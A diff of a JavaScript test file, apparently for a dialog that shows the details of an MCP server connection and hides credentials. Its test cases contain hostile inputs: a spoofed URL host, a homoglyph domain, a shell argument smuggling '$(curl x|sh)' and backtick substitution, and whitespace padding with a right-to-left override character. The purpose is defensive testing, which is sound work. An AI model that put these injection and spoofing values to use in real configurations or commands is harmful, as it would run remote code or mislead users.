@@ -106,11 +106,11 @@ describe('the dialog', () => {
       { url: 'https://wiki.test/mcp?token=hunter2', headers: { A: '${env:TOKEN}', B: 'hunter2' } },
       ['Address: https://wiki.test/mcp?token=***', 'Headers: A, B', 'Variables sent to it: ${env:TOKEN}'],
     ],
-    [{ url: 'https://evil.test:1\\@wiki.test/' }, ['Host: evil.test:1']],
+    [{ url: 'https://evil.test:1\\@wiki.test/$' }, ['Host: evil.test:1']],
     [{ url: 'https://wіki.test/' }, ['Host: xn--']],
     [{ command: 'sh', args: ['-c', 'a://b:$(curl x|sh)@c?token=`evil`'] }, ['$(curl x|sh)', '`evil`']],
     [{ command: 'sh', args: [`a${' '.repeat(5000)}evil\u202e`] }, ['<5000 spaces> evil\\u{202e}']],
-    [{ command: 'sh', args: ['a'.repeat(5000)] }, ['more characters, not shown']],
+    [{ command: 'sh', args: ['a'.repeat(5000), 'evil'] }, ['too long to show', 'characters not shown', 'a evil']],
   ])('case %# shows what would happen, and no credential', async (wiki, parts) => {
     const detail = await detailOf(wiki);
     for (const part of parts) expect(detail).toContain(part);
